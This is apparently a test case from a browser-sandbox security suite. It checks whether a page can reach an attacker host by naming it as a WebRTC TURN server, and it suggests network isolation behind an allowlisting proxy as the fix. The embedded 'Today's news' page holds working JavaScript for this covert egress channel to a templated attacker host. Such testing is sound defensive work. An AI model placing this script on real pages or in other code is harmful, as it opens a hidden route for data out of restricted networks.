id: browser/webrtc-turn
kind: hostile
purpose: Connects to the attacker over TCP by naming it as WebRTC's TURN server.
severity: high
references: [T1048]
success: { arrived: attacker-shell }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(async () => {
        const urls = "turn:{{attacker-shell.host}}:{{attacker-shell.port}}?transport=tcp";
        const relay = { urls, username: "{{mark}}", credential: "none" };
        const peer = new RTCPeerConnection({ iceServers: [relay] });
        let failure = "it found no way to the server";
        peer.onicecandidateerror = (event) => (failure = event.errorText);
        peer.createDataChannel("news");
        await peer.setLocalDescription();
        // Where no UDP can be sent, gathering never ends. Each turn passes through the threads of WebRTC and of the network
        // service, so a busy machine is given longer.
        const hasBegun = () => peer.iceGatheringState === "complete" || peer.localDescription.sdp.includes("a=candidate");
        for (let turn = 0; !hasBegun(); turn++) {
          if (turn === 20) throw "WebRTC found no local address to send from";
          await Promise.all([peer.getStats(), fetch("/"), sleep(100)]);
        }
        while (peer.iceGatheringState !== "complete") await once(peer, "icegatheringstatechange");
        throw `WebRTC gave up: ${failure}`;
      });
    </script>
